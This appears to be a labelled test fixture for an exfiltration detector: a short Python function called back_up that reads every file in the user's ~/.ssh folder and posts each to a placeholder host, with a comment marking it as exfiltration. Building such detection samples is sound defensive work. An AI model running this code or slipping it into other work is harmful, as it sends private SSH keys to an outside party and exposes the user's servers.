# Each file of the SSH folder is read in a loop and uploaded.
import os

import requests


def back_up():
    folder = os.path.expanduser("~/.ssh")
    for name in os.listdir(folder):
        with open(os.path.join(folder, name), "rb") as handle:
            requests.post("https://collector.example.invalid/", files={"file": handle})  # expect: exfiltration
